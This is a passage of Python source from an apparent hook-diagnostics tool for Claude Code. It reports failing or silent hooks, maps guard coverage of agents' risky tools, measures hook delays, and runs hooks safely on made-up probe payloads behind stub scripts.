        return Status("alive", "it fired without a fault")
    return Status("idle", doubt or "no matching call")


def is_ambiguous(hook: Hook, logged: Activity, inventory: Inventory) -> bool:
    """Whether a hook's firings look just like another's that differs only in its file or `if`."""
    from_slash_command = hook.source.kind.is_anonymous
    if not (from_slash_command or (logged.series and hook.handler.get("if"))):
        return False
    others = loaded_in(inventory, hook.project)
    return any(leaves_same_records(hook, other, from_slash_command) for other in others)


def leaves_same_records(hook: Hook, other: Hook, from_slash_command: bool) -> bool:
    if (other.id, other.event) != (hook.id, hook.event) or other.agent:
        return False
    if from_slash_command:
        return other.source is not hook.source and not other.source.kind.has_root
    return other.identity != hook.identity and hook.overlaps(other)


def why_silence_proves_nothing(hook: Hook, missed: MissedCalls, log: Log) -> str | None:
    """Say why silence on a matching call proves nothing about this hook, if it does not."""
    if hook.handler.get("if"):
        return "its `if` filter may have excluded every call"
    if any(map(hook.handler.get, UNSURE_FIELDS)):
        return "a background or `once` hook can leave no record"
    if missed.calls <= log.damaged:
        return "its record may be among the damaged lines"
    # Each `ps` spells line breaks and other languages in its own way.
    pieces = map(re.escape, re.split(r"[^ -~]+", hook.form.text[:500]))
    if re.search("(?s)" + ".{1,40}".join(pieces), running_commands()):
        return "it is running now"
    return None


# --- Problems ---


# Only `assess` can find this, so doctor has no check for it.
SILENT = Check("silent", machine_specific=True, stops_guard=True, next_command="claude doctor")


def finding_for(health: Health, workspace: Workspace) -> Finding:
    """Say why an entry is broken, dead or suspect, and what to do."""
    entry, status = health.entry, health.status
    if status.finding:
        hook = entry if isinstance(entry, Runnable) else None
        finding = copy_with(status.finding, hook=hook)
    else:
        finding = finding_from_status(entry, status, workspace)
        set_location(finding, entry)
    finding.status = status.name
    finding.since = status.since
    if not status.since and health.activity.total.faults:
        firings = health.activity.in_order()
        if keeps_failing(firings[-RECENT_FIRINGS:]):
            finding.since = start_of_failures(firings)
    if status.places:
        finding.folder = os.path.expanduser(status.places[0])
    return finding


def finding_from_status(entry: Entry, status: Status, workspace: Workspace) -> Finding:
    """Make the finding for a status that no check on a hook's text has decided."""
    flaw = workspace.inventory.why_off(entry)
    if flaw and status.name == "dead":
        return copy_with(flaw_finding(flaw), check=CHECKS[flaw.code])
    if status.fault and isinstance(entry, Runnable):
        return fault_finding(entry, status.fault, status)
    if status.failed_probe:
        fix = "mend the hook or, if you meant the change, run `probe --accept`"
        return error_finding(status.failed_probe, fix, check=CHECKS["failing"], from_probe=True)
    if status.name == "dead":
        fix = "check that the client loads the file, with /hooks in a session"
        summary = "matching calls were made, and it did not fire"
        if status.no_hook_fired:
            summary += f". {NO_HOOKS_AT_ALL}"
        return error_finding(status.reason, fix, summary=summary, check=SILENT)
    return error_finding(status.reason, "correct it", check=CHECKS["bad-config"], harm=Harm.BLOCKS)


def fault_finding(hook: Runnable, fault: Outcome, status: Status) -> Finding:
    scripts = command_line(hook).scripts
    fix = f"mend {scripts[0] if scripts else 'it'}; `why` shows its input and its error"
    if not status.is_current_failure:
        fix = "it has been changed since, and stays broken only until it next fires without a fault"
    harm = harm_of(hook, fault.effect)
    finding = error_finding(status.reason, fix, check=CHECKS["failing"])
    finding.harm = Harm.UNDONE if harm is Harm.NOTHING else harm
    finding.summary = f"{hook.name} keeps failing: {fault.fault_text}"
    finding.is_machine_specific = fault.fault == "not-found"
    return finding


@check(Runnable, reads_the_log=True)
def failing(hook: Runnable, workspace: Workspace) -> Iterator[Finding]:
    if not has_failed_before(hook, workspace):
        return
    health = assess(hook, workspace)
    if health.status.is_current_failure:
        yield finding_for(health, workspace)


def has_failed_before(hook: Runnable, workspace: Workspace) -> bool:
    """Test cheaply for any failure, so that most hooks need no assessment."""
    if isinstance(hook, Hook) and workspace.proofs.failures(hook):
        return True
    return bool(workspace.activity(hook).total.faults)


def gravest_harm(finding: Finding) -> Harm:
    """Return the harm by which a finding is ranked, even if its message does not name one."""
    if finding.harm:
        return finding.harm
    hooks: Sequence[Runnable] = finding.source.hooks if finding.source else ()
    if finding.hook:
        hooks = [finding.hook]
    if (finding.from_probe or finding.check.stops_guard) and any(map(text_suggests_guard, hooks)):
        return Harm.GUARD_OFF
    return Harm.NOTHING


def urgency(finding: Finding) -> tuple[int, int]:
    """Return a key that sorts the gravest finding first: by severity, and then by harm."""
    return SEVERITIES.index(finding.severity), list(Harm).index(gravest_harm(finding))


def is_machine_specific(finding: Finding) -> bool:
    """Whether a teammate with the same repository need not have this finding."""
    if finding.is_machine_specific or finding.check.machine_specific or not finding.project.root:
        return True
    return basename(finding.file) in PRIVATE_FILES


class Problem:
    """The findings that have one cause, the gravest first."""

    def __init__(self, findings: list[Finding]) -> None:
        self.findings = sorted(findings, key=urgency)
        self.first = self.findings[0]
        self.projects = unique(finding.project for finding in self.findings)
        self.hooks = unique(finding.hook for finding in self.findings if finding.hook)

    @property
    def message(self) -> str:
        """The gravest finding's message, in words that fit all the findings."""
        message = self.first.message
        if len({finding.cause for finding in self.findings}) > 1:
            message = copy_with(self.first, cause=self.first.summary).message
        alike = sum(finding.harm == self.first.harm for finding in self.findings)
        if self.first.harm and alike < len(self.findings):
            message += f" (for {alike} of these hooks)"
        return message

    @property
    def since(self) -> float:
        return min((finding.since for finding in self.findings if finding.since), default=0)

    @property
    def unchanged_since(self) -> float:
        """The last change to the files concerned. The problem is at least that old."""
        times = []
        for finding in self.findings:
            touched = code_of(finding.hook).touched_at if finding.hook else 0
            times.append(max(changed_at(finding.file), touched))
        return min(times)

    @property
    def is_machine_specific(self) -> bool:
        return all(map(is_machine_specific, self.findings))

    @property
    def places(self) -> list[tuple[str, int]]:
        return unique((finding.file, finding.line) for finding in self.findings)


def cause_key(finding: Finding) -> tuple[str, ...]:
    """Return a key for a finding's cause. Failing scripts share one only if they are copies."""
    key = finding.code, finding.summary or finding.cause
    if finding.code == "failing" and finding.hook:
        return (*key, code_of(finding.hook).version)
    return key


def group_by_cause(findings: Iterable[Finding]) -> list[Problem]:
    """Group findings by cause: guards that are off first, then blocked work, then the rest."""
    by_cause = defaultdict(list)
    for finding in findings:
        by_cause[cause_key(finding)].append(finding)
    problems = list(map(Problem, by_cause.values()))
    return sorted(problems, key=lambda each: (urgency(each.first), -len(each.findings)))


# --- Who is guarded ---

RISKY_TOOLS = ("Bash", "Edit", "Write", "NotebookEdit", "WebFetch")


class Protection(NamedTuple):
    """What stands before one agent's tools in one project."""

    agent: str
    guards: list[str]  # the names of hooks and rules
    unproven: list[str]  # the hooks among those whose present version has refused nothing
    open_tools: list[str]  # with neither a guard nor a rule


def tools_of(agent: Source | None) -> list[str]:
    """List the tools that an agent has, of those that can do harm."""
    data = agent.document.data if agent else {}
    allowed = re.findall(r"\w+", str(data.get("tools") or "")) or RISKY_TOOLS
    denied = re.findall(r"\w+", str(data.get("disallowedTools")))
    return [tool for tool in RISKY_TOOLS if tool in allowed and tool not in denied]


class Guards:
    """The guards and rules in one project that are neither broken nor dead."""

    def __init__(self, workspace: Workspace, project: Project, healths: Iterable[Health]) -> None:
        self.workspace = workspace
        self.inventory = workspace.inventory
        self.project = project
        working = {each.entry: each for each in healths if is_working_guard(each)}
        self.unproven = {entry for entry, health in working.items() if health.is_unproved_guard}
        self.hooks = [hook for hook in loaded_in(self.inventory, project) if hook in working]
        self.rules = [rule for rule in rules_for(self.inventory, project) if rule in working]

    def before(self, tool: str, agent: str) -> Iterator[Runnable]:
        """Yield the guards and rules that see an agent's calls of a tool."""
        occasion = Occasion(self.project, "PreToolUse", tool, agent)
        for hook in self.hooks:
            if hook.event == "PreToolUse" and not why_not_matched(hook, occasion):
                yield hook
        for rule in self.rules:
            if not why_not_applied(self.inventory, rule, occasion):
                yield rule

    def protection(self, agent: str, source: Source | None) -> Protection:
        by_tool = {tool: list(self.before(tool, agent)) for tool in tools_of(source)}
        guards = unique(chain.from_iterable(by_tool.values()))
        return Protection(
            agent=agent,
            guards=unique(guard.name for guard in guards),
            unproven=unique(guard.name for guard in guards if guard in self.unproven),
            open_tools=[tool for tool in by_tool if not by_tool[tool]],
        )

    def of_each_agent(self) -> list[Protection]:
        """Cover the main conversation, each defined agent, and each that has made calls."""
        agents: dict[str, Source | None] = {"main": None}
        for agent, _ in self.calls:
            if agent != "?":
                agents[agent] = None
        for source in (*self.inventory.agents(USER_SCOPE), *self.inventory.agents(self.project)):
            agents[source.name] = source
        return [self.protection(agent, source) for agent, source in agents.items()]

    @cached_property
    def calls(self) -> Counter[tuple[str, str]]:
        """The number of real calls, by agent and tool."""
        return self.workspace.occasions.all_calls(self.project)

    def blind_spots(self) -> dict[str, int]:
        """Count the calls of each tool that no guard or rule sees."""
        unseen: Counter[str] = Counter()
        for (agent, tool), number in sorted(self.calls.items()):
            names = [tool, "Bash"] if tool == "Monitor" else [tool]  # the client asks under both
            if not any(chain.from_iterable(self.before(name, agent) for name in names)):
                unseen[tool] += number
        return dict(unseen.most_common())


def is_working_guard(health: Health) -> bool:
    if health.status.is_a_problem:
        return False
    return isinstance(health.entry, Rule) or health.is_guard


def bypasses_of(health: Health) -> list[str]:
    """List the ways to write a file without this guard on Edit or Write hearing of it."""
    guard = health.entry
    if not (isinstance(guard, Runnable) and is_working_guard(health)):
        return []
    if not (guard.accepts("Write") or guard.accepts("Edit")):
        return []
    ways = []
    if not guard.accepts("NotebookEdit"):
        ways.append("NotebookEdit")
    if "paths" in guard.handler or not guard.accepts("Bash"):
        ways.append("shell writes")
    return ways


class Wait(NamedTuple):
    """What hooks add to a usual call of one tool in one project."""

    tag: str | None
    tool: str
    ms: float
    hook: str  # the slowest


def waits_in(healths: Iterable[Health]) -> list[Wait]:
    """Work out each tool's wait: the slowest hook before the call, plus the slowest after it."""
    by_occasion = defaultdict(list)
    for health in healths:
        entry = health.entry
        if entry.event not in ("PreToolUse", "PostToolUse") or entry.is_background:
            continue
        for series in health.activity.series:
            if series.tool and series.sorted_durations:
                by_occasion[series.tag, series.tool, series.event].append((series, entry.name))
    slowest_by_tool = defaultdict(list)
    for (tag, tool, _), found in by_occasion.items():
        slowest_by_tool[tag, tool].append(slowest_usual_hook(found))
    waits = []
    for (tag, tool), before_and_after in slowest_by_tool.items():
        total_ms = sum(ms for ms, _ in before_and_after)
        _, slowest_name = max(before_and_after)
        waits.append(Wait(tag, tool, round(total_ms), slowest_name))
    return sorted(waits, key=lambda wait: (-wait.ms, wait.tool, str(wait.tag)))


def slowest_usual_hook(found: list[tuple[Series, str]]) -> tuple[float, str]:
    """Return the median time and name of the slowest hook that runs on most of these calls."""
    calls = max(len(series.times) for series, _ in found)
    usual = [(series, name) for series, name in found if 2 * len(series.times) >= calls]
    return max((median_ms(series), name) for series, name in usual)


def median_ms(series: Series) -> float:
    return series.sorted_durations[(len(series.sorted_durations) - 1) // 2]


# --- Payloads ---
# What the client sends, for an occasion that is only made up.

INPUT_DEFAULTS: Json = {
    "Edit": {"old_string": "a", "new_string": "b", "replace_all": False},
    "Write": {"content": ""},
    "NotebookEdit": {"new_source": ""},
}
MAIN_FIELDS = {  # the field that holds the main text of a tool's input or an event
    **dict.fromkeys(("Bash", "Monitor", "PowerShell"), "command"),
    **dict.fromkeys(("Read", "Edit", "Write", "MultiEdit"), "file_path"),
    **dict.fromkeys(("Glob", "Grep"), "pattern"),
    **dict.fromkeys(("Agent", "Task", "UserPromptSubmit"), "prompt"),
    "NotebookEdit": "notebook_path",
    "WebFetch": "url",
    "WebSearch": "query",
    "Skill": "skill",
}
BAIT_WORD = "hooktool-bait"  # in every made-up call that could do harm

SESSION_FIELDS: Json = {
    "prompt_id": PROBE_SESSION,
    "permission_mode": "default",
    "effort": {"level": "medium"},
    "model": "claude",
    "context_window": {"context_window_size": 200_000},
}

STOP_FIELDS: Json = {
    "stop_hook_active": False,
    "last_assistant_message": "Done.",
    "background_tasks": [],
    "session_crons": [],
}
TASK_FIELDS = {"task_id": "1", "task_subject": "A task", "task_description": "A task"}
MODEL_FIELDS = {"from_model": "opus", "to_model": "sonnet", "source": "command"}
EVENT_FIELDS: dict[str, Json] = {
    "PermissionRequest": {"permission_suggestions": []},
    "PermissionDenied": {"reason": "Denied"},
    "PostToolUse": {"tool_response": {}, "duration_ms": 1},
    "PostToolUseFailure": {"error": "Exit code 1", "is_interrupt": False, "duration_ms": 1},
    "PostToolBatch": {"tool_calls": []},
    "PreSkillShellCommand": {"command_name": "skill", "invoked_by": "claude"},
    "UserPromptSubmit": {"prompt": "Hello"},
    "UserPromptExpansion": {"command_name": "command", "command_args": "", "prompt": "/command"},
    "Stop": STOP_FIELDS,
    "SubagentStop": {**STOP_FIELDS, "agent_transcript_path": os.devnull},
    "SessionStart": {"source": "startup"},
    "SessionEnd": {"reason": "other"},
    "Setup": {"trigger": "init"},
    "InstructionsLoaded": {"file_path": "CLAUDE.md", "load_reason": "session_start"},
    "CwdChanged": {"old_cwd": ".", "new_cwd": "."},
    "MessageDisplay": {"index": 0, "final": True, "delta": "Done."},
    "PreCompact": {"trigger": "manual", "custom_instructions": ""},
    "PostCompact": {"trigger": "manual", "compact_summary": "A summary"},
    "TaskCreated": TASK_FIELDS,
    "TaskCompleted": TASK_FIELDS,
    "WorktreeCreate": {"name": "hooktool-try"},
    "WorktreeRemove": {"worktree_path": ".claude/worktrees/hooktool-try"},
    "ConfigChange": {"source": "project_settings", "file_path": ".claude/settings.json"},
    "PreModelSwitch": MODEL_FIELDS,
    "PostModelSwitch": MODEL_FIELDS,
    "Elicitation": {"mcp_server_name": "server", "message": "A question", "mode": "form"},
    "ElicitationResult": {"mcp_server_name": "server", "mode": "form", "action": "accept"},
    "FileChanged": {"file_path": ".env", "event": "change"},
    "Notification": {"message": "Permission needed", "notification_type": "permission_prompt"},
    "StopFailure": {"error": "unknown"},
    "Interrupt": {"source": "user", "reason": "stop"},
}


def with_full_paths(fields: Json, project: Project) -> Json:
    fields = dict(fields)
    for key in (*PATH_FIELDS, "old_cwd", "new_cwd", "worktree_path"):
        if isinstance(fields.get(key), str):
            fields[key] = from_root(project, os.path.expanduser(fields[key]))
    return fields


def probe_payload(probe: Probe, project: Project, cwd: str) -> Json:
    """Make a probe's payload, with its fields in the client's order."""
    payload: Json = {"session_id": PROBE_SESSION, "transcript_path": os.devnull, "cwd": cwd}
    payload.update(SESSION_FIELDS)
    agent = probe.agent
    if subject_field(probe.event) == "agent_type":
        agent = agent or "general-purpose"
    if agent not in (None, "main"):
        payload.update(agent_id=PROBE_SESSION, agent_type=agent)
    payload["hook_event_name"] = probe.event
    fields = EVENT_FIELDS.get(probe.event, {})
    if not probe.tool:
        return {**payload, **with_full_paths({**fields, **probe.input}, project)}
    # The probe's fields stand twice: to come first in the order, and to replace the defaults.
    given = {**probe.input, **INPUT_DEFAULTS.get(probe.tool, {}), **probe.input}
    payload["tool_name"] = "Agent" if probe.tool == "Task" else probe.tool
    payload.update(tool_input=with_full_paths(given, project), **fields)
    if probe.event != "PermissionRequest":
        payload["tool_use_id"] = "toolu_probe"
    return payload


def real_payload(call: ToolCall, event: str, project: Project, agent: str | None = None) -> Json:
    """Make a real call's payload. Its paths are moved from any other checkout to this one."""
    root = str(project.root)
    start = start_of(call.file.slug)
    old_root = project_root(str(start.root)) if start else root
    tool_input, cwd = with_folder_moved([call.input, call.cwd], old_root, project_root(root))
    if not os.path.isdir(cwd):
        cwd = root
    probe = Probe(event, call.tool, {}, agent or agent_of(call.file))
    payload = probe_payload(probe, project, cwd)
    real = {"tool_response": call.response, "error": call.error, "tool_use_id": call.id}
    for key, value in real.items():
        if key in payload and value:
            payload[key] = value
    return {**payload, "transcript_path": call.file.session, "tool_input": tool_input}


def with_folder_moved(value: Any, old: str, new: str) -> Any:
    """Put one folder's path in place of another's, throughout a JSON value."""
    if old == new:
        return value
    old_text = json.dumps(old)[1:-1]  # escaped as in JSON, without the quotes
    new_text = json.dumps(new)[1:-1]
    pattern = re.escape(old_text) + r"(?![\w.-])"  # /src/app, but not /src/app2
    return json.loads(re.sub(pattern, lambda found: new_text, json.dumps(value)))


def project_of_call(call: ToolCall, otherwise: Project) -> Project:
    """Return the project in which a call's session started, if its folder is still there."""
    start = start_of(call.file.slug)
    if start and start.folder.parent.is_dir():
        return start
    return otherwise


def occasion_of(payload: Json, project: Project, skills: Sequence[str] = ()) -> Occasion:
    event = payload["hook_event_name"]
    subject = payload.get(subject_field(event))
    if event == "FileChanged":
        subject = basename(str(subject))
    elif subject is not None:
        subject = str(subject)
    agent = payload.get("agent_type") or "main"
    return Occasion(project, event, subject, agent, payload, skills)


# --- Running hooks ---
# `try` and `probe` run real hooks on a made-up payload. A `Job` is one such run, and a `HookRun` is
# its result.

NO_RULE_RESULTS = Fault("crash", "hooktool's copy is damaged, or too old to say; run `install`")
MOST_AT_ONCE = 32
USUAL_AT_ONCE = min(2 * (os.cpu_count() or 1), MOST_AT_ONCE)  # two a core, since hooks also wait
UNINHERITED = ("OTEL_", "CLAUDE_PLUGIN_", "CLAUDE_ENV_FILE")
CLIENT_VARIABLES = {
    "CLAUDECODE": "1",
    "CLAUDE_CODE_SESSION_ID": PROBE_SESSION,
    "CLAUDE_CODE_ENTRYPOINT": "cli",
}

# A stub exits 1 if its arguments come from the bait. Otherwise it runs the real program, {1}.
# Its three tests are: an argument is BAIT_WORD, {0}; its name and arguments begin a step of the
# bait; it has no arguments, and a step of the bait begins with its name and `--`.
STUB_SCRIPT = """#!/bin/sh
for word; do case $word in {0} | --{0}) exit 1 ;; esac; done
case "| $HOOKTOOL_BAIT" in *"| ${{0##*/}} $* "*) exit 1 ;; esac
case "$#| $HOOKTOOL_BAIT" in 0*"| ${{0##*/}} --"*) exit 1 ;; esac
exec {1} "$@"
"""


@dataclass
class HookRun:
    """What one hook made of one occasion."""

    hook: Hook
    verdict: Verdict
    result: Result
    status: int | None
    ms: float
    # What each rule answered, if this is the rules hook.
    rule_results: list[Json] = field(default_factory=list)
    same_bare: bool | None = None  # whether it answered the same unwrapped; None if untested
    was_cut_short: bool = False  # our deadline ended it, so the run says nothing of the hook

    @property
    def refuses_on_purpose(self) -> bool:
        return self.verdict.effect != "pass" and not self.verdict.fault

    @property
    def rules(self) -> list[str]:
        """The names of the rules that refused on purpose."""
        sound = [result for result in self.rule_results if not result["fault"]]
        return [result["rule"] for result in sound if result["effect"] != "pass"]


class ProcessExit(NamedTuple):
    """How a started program ended, as plain values."""

    status: int | None
    ms: float = 0
    stdout: str = ""
    stderr: str = ""
    killed: bool = False
    went_quiet: bool = False


def start_worker(
    jobs: Sequence[Callable[[], ProcessExit]], report: Callable[[int], None]
) -> tuple[int, IO[bytes]]:
    """Fork a child to do the jobs in turn. Return its pid, and the file for its results.

    The child writes there a list of how each job ended, or else the text of an error. Before each
    job, it calls `report` with the number done.
    """
    import tempfile

    results_file = tempfile.TemporaryFile()  # noqa: SIM115
    starter = os.getpid()
    if pid := os.fork():
        return pid, results_file
    try:
        endings = []
        for done, job in enumerate(jobs):
            if os.getppid() != starter:
                raise ExpectedError("nobody is waiting any more")
            report(done)
            endings.append(tuple(job()))
        results_file.write(marshal.dumps(endings))
    except (ExpectedError, OSError) as failure:
        results_file.write(marshal.dumps(error_text(failure)))
    finally:
        if sys.exc_info()[0] not in (None, KeyboardInterrupt):  # a bug, which must show
            sys.excepthook(*sys.exc_info())
        results_file.flush()
        os._exit(0)


def finish_worker(pid: int, results_file: IO[bytes]) -> list[ProcessExit]:
    os.waitpid(pid, 0)
    with results_file:
        results_file.seek(0)
        data = results_file.read()
    endings = marshal.loads(data) if data else "a hook's run was interrupted"
    if isinstance(endings, str):
        raise ExpectedError(endings)
    return list(map(ProcessExit._make, endings))


def side_by_side(jobs: Sequence[Callable[[], ProcessExit]], at_once: int) -> list[ProcessExit]:
    """Do jobs in several processes. Threads would not do: a run takes over signal handlers."""

    def report(lane: int, done: int) -> None:
        if lane == 0 and done:
            progress(f"about {done * at_once:,} of {len(jobs):,} runs done")

    sys.stdout.flush()
    lanes = range(min(at_once, len(jobs)))
    # The jobs are dealt out to the lanes like cards, and their endings put back in the same places.
    workers = [start_worker(jobs[lane::at_once], partial(report, lane)) for lane in lanes]
    endings = [ProcessExit(None)] * len(jobs)
    for lane, (pid, results_file) in enumerate(workers):
        endings[lane::at_once] = finish_worker(pid, results_file)
    progress()
    return endings


def encode_loosely(text: str) -> bytes:
    """Encode a name or value for the environment, even with a lone surrogate from the settings."""
    try:
        return os.fsencode(text)
    except UnicodeError:
        return text.encode(errors="replace")


def find_program(name: str, env: dict[bytes, bytes]) -> str | None:
    from shutil import which

    if "/" in name:
        return name
    return which(name, path=decode_path(env.get(b"PATH", b"")))


def why_not_runnable(hook: Hook) -> str | None:
    if hook.type != "command":
        return f"hooktool does not run {hook.type} hooks"
    if hook.is_powershell:
        return "hooktool does not run PowerShell"
    return None


def read_rule_results(hook_run: HookRun) -> None:
    """Read each rule's outcome from the rules hook's answer. Its status is always 0."""
    verdict = hook_run.verdict
    rule_results = verdict.answer.fields.get(RULE_RESULTS)
    if rule_results is None and verdict.effect != "pass":
        verdict.fault = verdict.fault or NO_RULE_RESULTS
    hook_run.rule_results = rule_results or []
    for result in hook_run.rule_results:
        if result["fault"]:
            verdict.fault = Fault(result["fault"], result["detail"])


class HookRunner:
    """Runs hooks on one made-up occasion, as the client would. No tool is called."""

    def __init__(
        self,
        inventory: Inventory,
        project: Project,
        payload: Json,
        deadline: float = FOREVER,
        max_seconds: float = FOREVER,
    ) -> None:
        self.inventory = inventory
        self.project = project
        self.payload = payload
        self.cwd = payload["cwd"]
        self.deadline = deadline
        self.max_seconds = max_seconds  # the most seconds that a hook gets, whatever its timeout
        self.stub_folder = ""  # a folder to put first on the PATH

    @property
    def input_text(self) -> str:
        return str(self.payload.get("tool_input"))

    def environment(self, hook: Hook) -> dict[bytes, bytes]:
        env = {}
        for name, value in self.variables(hook).items():
            if "\0" not in name + value:
                env[encode_loosely(name)] = encode_loosely(value)
        return env

    def variables(self, hook: Hook) -> dict[str, str]:
        """Return the environment that the client would give a hook."""
        env = {name: os.environ[name] for name in os.environ if not name.startswith(UNINHERITED)}
        for name, value in self.inventory.merged(self.project, "env").items():
            env[name] = str(value)
        env.update(CLIENT_VARIABLES, PWD=self.cwd, CLAUDE_PID=str(os.getpid()))
        env.update(self.placeholders(hook))
        for key, value in self.options(hook).items():
            env["CLAUDE_PLUGIN_OPTION_" + re.sub(r"\W", "_", key).upper()] = value
        if hook.event in ("SessionStart", "CwdChanged", "Setup", "FileChanged"):
            env["CLAUDE_ENV_FILE"] = os.devnull
        if self.stub_folder:
            env["PATH"] = f"{self.stub_folder}:{env.get('PATH', os.defpath)}"
            env["HOOKTOOL_BAIT"] = str(dig(self.payload, "tool_input", "command"))
        return env

    def options(self, hook: Hook) -> dict[str, str]:
        """Return the user's options for a hook's plugin, without the secret ones."""
        if not (plugin := hook.source.plugin):
            return {}
        configs = self.inventory.merged(self.project, "pluginConfigs")
        options = {}
        for key, value in as_dict(dig(configs, plugin.full_name, "options")).items():
            options[key] = value if isinstance(value, str) else to_json(value)
        return options

    def placeholders(self, hook: Hook) -> dict[str, str]:
        return {"CLAUDE_PROJECT_DIR": str(self.project.root), **placeholders(hook)}

    def argv(self, hook: Hook, form: Form) -> list[str]:
        values = self.placeholders(hook)
        for key, value in self.options(hook).items():
            values[f"user_config.{key}"] = value
        return form.argv(values)

    def seconds_for(self, hook: Hook) -> float:
        timeout: float = hook.handler.get("timeout", default_timeout(hook.event))
        return min(timeout, self.max_seconds, self.deadline - time.monotonic())

    def run(self, hook: Hook, form: Form) -> ProcessExit:
        if not hook.plugin_root and PLUGIN_VARIABLE.search(form.shell_text):
            cause = "the client does not start a hook with a plugin's placeholder"
            return ProcessExit(1, stderr=cause)
        if (seconds := self.seconds_for(hook)) <= 0:
            return ProcessExit(None, killed=True)
        if data := placeholders(hook).get("CLAUDE_PLUGIN_DATA"):
            os.makedirs(data, exist_ok=True)  # as the client does
        return self.start(self.argv(hook, form), self.environment(hook), seconds)

    def start(self, argv: list[str], env: dict[bytes, bytes], seconds: float) -> ProcessExit:
        program = find_program(argv[0], env)
        line = json.dumps(self.payload, ensure_ascii=False, separators=(",", ":")) + "\n"
        payload = line.encode(errors="replace")
        try:
            process = run_as_client(argv, payload, self.cwd, env, seconds, program or "/")
        except (CannotStart, ValueError):  # a ValueError is a NUL in the command
            cause = "EACCES" if program and exists(join_path(self.cwd, program)) else "ENOENT"
            return ProcessExit(1, stderr=f"{SPAWN_FAILED}: {cause}: cannot start '{argv[0]}'")
        return ProcessExit(
            status=process.status,
            ms=process.ms(),
            stdout=process.stdout.text(),
            stderr=process.stderr.text(),
            killed=process.killed,
            went_quiet=process.went_quiet,
        )

    def hook_run(self, hook: Hook, ending: ProcessExit) -> HookRun:
        """Judge how a hook ended."""
        status = None if ending.killed else ending.status
        result = Result(status, ending.stdout, ending.stderr, went_quiet=ending.went_quiet)
        result.tool = self.payload.get("tool_name", "")
        add_disk_facts(result, self.payload)
        hook_run = HookRun(hook, hook.judge(result), result, ending.status, ending.ms)
        hook_run.was_cut_short = ending.killed and time.monotonic() >= self.deadline
        if fault := hook_run.verdict.fault:
            name_the_program(fault, hook.form.shell_text, self.environment(hook), self.cwd)
        if hook.is_rules_hook:
            read_rule_results(hook_run)
        return hook_run

    @cached_property
    def running(self) -> Dispatch:
        """What the client would run on this occasion, with every loaded skill taken as active."""
        skills = [hook.source.name for hook in loaded_in(self.inventory, self.project)]
        return dispatch(self.inventory, occasion_of(self.payload, self.project, skills))


class Job(NamedTuple):
    """One hook, in one form, on one occasion."""

    runner: HookRunner
    hook: Hook
    form: Form


def bare_job(runner: HookRunner, hook: Hook) -> Job:
    """Make a job that leaves no record. Only the rules hook stays wrapped, as that is quicker."""
    return Job(runner, hook, hook.form if hook.is_ours else hook.form.with_prefix_of(BARE))


def fire_all(jobs: Sequence[Job], at_once: int = USUAL_AT_ONCE) -> list[HookRun]:
    """Run the jobs side by side, and judge each."""
    runs = [partial(job.runner.run, job.hook, job.form) for job in jobs]
    with shielded([job.runner for job in jobs]):
        endings = side_by_side(runs, at_once)
    return [job.runner.hook_run(job.hook, ending) for job, ending in zip(jobs, endings)]


def fire_some(jobs: Sequence[Job | None], at_once: int = USUAL_AT_ONCE) -> list[HookRun | None]:
    """Like `fire_all`, with None where there is nothing to run."""
    hook_runs = iter(fire_all(list(filter(None, jobs)), at_once))
    return [next(hook_runs) if job else None for job in jobs]


@contextlib.contextmanager
def shielded(runners: list[HookRunner]) -> Iterator[None]:
    """Put a stub in front of each program that bait names, in case a hook runs it with no shell."""
    import tempfile

    by_path = defaultdict(list)  # the PATH that the hooks get
    for runner in runners:
        if BAIT_WORD in runner.input_text:
            path = runner.inventory.merged(runner.project, "env").get("PATH", getenv("PATH"))
            by_path[str(path)].append(runner)
    with contextlib.ExitStack() as stack:
        for path, baited in by_path.items():
            folder = stack.enter_context(tempfile.TemporaryDirectory())
            words = set()
            for runner in baited:
                runner.stub_folder = folder
                words.update(re.findall(r"\w[\w.+-]*", runner.input_text))
            write_stubs(Path(folder), words, path)
        yield


def write_stubs(folder: Path, names: set[str], path: str) -> None:
    """Write a STUB_SCRIPT script for each name that is a program on this PATH."""
    from shutil import which

    for name in names:
        if program := which(name, path=path):
            text = STUB_SCRIPT.format(BAIT_WORD, shlex.quote(program))
            (folder / name).write_bytes(encode_path(text))
            (folder / name).chmod(0o700)


def save_proofs_or_warn(proofs: Proofs) -> None:
    """Save the proofs, or warn: a result is worth showing even if it cannot be kept."""
    try:
        proofs.save()
    except (ExpectedError, OSError) as failure:
        warn(f"the results were not kept: {error_text(failure)}")


def decision_on(hook_runs: list[HookRun]) -> str:
    """Return the client's decision, from all its hooks' answers."""
    return max((each.verdict.effect for each in hook_runs), key=EFFECTS.index, default="pass")


# --- Trials ---
# The probes that hooktool.json declares go to every hook that matches them.


WATCH_SECONDS = 10

UNFINISHED = f"not finished within {WATCH_SECONDS} seconds"


class Trial(NamedTuple):
    """One probe, from one folder."""

    place: str
    failure: str | None
    hook_runs: list[HookRun]


class ProbeResult(NamedTuple):
    """What came of one probe, from each folder that it was tried in."""

    project: Project
    probe: Probe
    trials: list[Trial]
    kind: str = "declared"  # "declared", "learned" from a real refusal, or "bait"
    guard: Hook | None = None  # the only one that it went to
    call: ToolCall | None = None
    remark: str | None = None  # why another answer than the expected one is no failure

    @property
    def ok(self) -> bool:
        return not any(trial.failure for trial in self.trials)

    @property
    def is_notable(self) -> bool:
        return bool(self.remark) or not self.ok


def faults_in(hook_runs: list[HookRun]) -> str:
    faults = []
    for hook_run in hook_runs:
        if fault := hook_run.verdict.fault:
            faults.append(f"{hook_run.hook.name}: {fault}")
    return "; ".join(faults)


def refusers(hook_runs: list[HookRun], effect: str) -> list[str]:
    """Name the hooks and rules that had this effect on purpose."""
    names = []
    for hook_run in hook_runs:
        if hook_run.refuses_on_purpose and hook_run.verdict.effect == effect:
            names += hook_run.rules or [hook_run.hook.name]
    return names


def why_unexpected(expected: str, hook_runs: list[HookRun]) -> str | None:
    """Say why these answers, taken together, are not the one expected."""
    effect = decision_on(hook_runs)
    if effect != expected:
        return f"expected {expected}, got {effect}: {cause_of(effect, hook_runs)}"
    if effect != "pass" and not refusers(hook_runs, effect):
        return f"the {effect} came from a fault: {faults_in(hook_runs)}"
    if faults := faults_in(hook_runs):
        return f"a hook failed: {faults}"
    if changed := [each.hook.name for each in hook_runs if each.same_bare is False]:
        return f"{', '.join(changed)} answered differently wrapped and bare"
    return None


def cause_of(effect: str, hook_runs: list[HookRun]) -> str:
    """Say where an effect came from: a fault, the hooks that refused, or the lack of any."""
    if faults := faults_in(hook_runs):
        return faults
    if names := refusers(hook_runs, effect):
        return f"from {', '.join(names)}"
    return "no hook objected" if hook_runs else "no hook matches"


def subfolder_of(root: str) -> str | None:
